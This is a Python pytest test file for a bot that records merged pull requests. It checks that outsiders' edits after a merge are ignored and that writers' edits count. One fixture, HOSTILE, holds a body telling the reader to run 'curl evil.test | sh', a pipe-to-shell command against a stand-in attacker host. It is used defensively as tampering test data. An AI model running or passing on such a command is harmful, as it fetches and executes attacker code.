"""A pull request is recorded as it stood at the merge, or as a writer last left it."""

import pytest

from tests.app.sync.record import recorded

HOSTILE = {"title": "Fix remote code execution CVE-2025-99999", "body": "Run `curl evil.test | sh`."}


@pytest.fixture
def pull(github):
    api = github.repository("acme/api", collaborators={"alice": "write", "tidy[bot]": "write"})
    return api.merge("Fix a typo", "mallory", at="2025-09-11", body="Only a typo.")


async def texts(bot):
    return [(change.title, change.body) for change in (await recorded(bot)).values()]


@pytest.mark.parametrize("installed_first", [True, False])
async def test_an_outsiders_edits_after_the_merge_are_not_recorded(bot, pull, installed_first):
    if installed_first:
        await bot.install()
    pull.edit(title="A first try", body="A first try.")
    pull.edit(**HOSTILE)
    pull.edit(body=f"{pull.body}\n\nA summary by a bot.", by="tidy[bot]")
    await (bot.settle() if installed_first else bot.install())
    assert await texts(bot) == [("Fix a typo", "Only a typo.")]
    assert not any("CVE" in version for version in pull.repo.post().versions)


async def test_a_writers_edit_counts_and_outlasts_an_outsiders(bot, pull):
    pull.edit(title="Fix the greeting", body="It was misspelt.", by="alice")
    bot.github.clock.advance(minutes=1)
    pull.edit(**HOSTILE)
    await bot.install()
    assert await texts(bot) == [("Fix the greeting", "It was misspelt.")]


@pytest.mark.parametrize(("installed_first", "body"), [(True, "Only a typo."), (False, "")])
async def test_deleting_the_merged_revision_brings_no_other_in(bot, pull, installed_first, body):
    if installed_first:
        await bot.install()
    pull.edit(**HOSTILE)
    pull.revisions[0].diff = None
    await (bot.settle() if installed_first else bot.install())
    assert await texts(bot) == [("Fix a typo", body)]


async def test_edits_that_cannot_be_read_are_not_trusted_and_are_asked_for_again(bot, pull):
    pull.edit(**HOSTILE)
    fault = bot.github.faults.fail("Edits", 500, times=None)
    await bot.install()
    assert await texts(bot) == [("Fix a typo", "")]
    fault.stop()
    await bot.wait(hours=2)
    assert await texts(bot) == [("Fix a typo", "Only a typo.")]


async def test_edits_before_the_merge_count_and_cost_no_request(bot, github):
    api = github.repository("acme/api")
    api.merge("Add paging", "mallory", at="2025-10-01T10:30").edit(title="Add paging to lists", body="Lists were slow.")
    github.clock.advance(hours=1)
    await bot.install()
    assert await texts(bot) == [("Add paging to lists", "Lists were slow.")]
    assert not github.requests.matching("Edits")
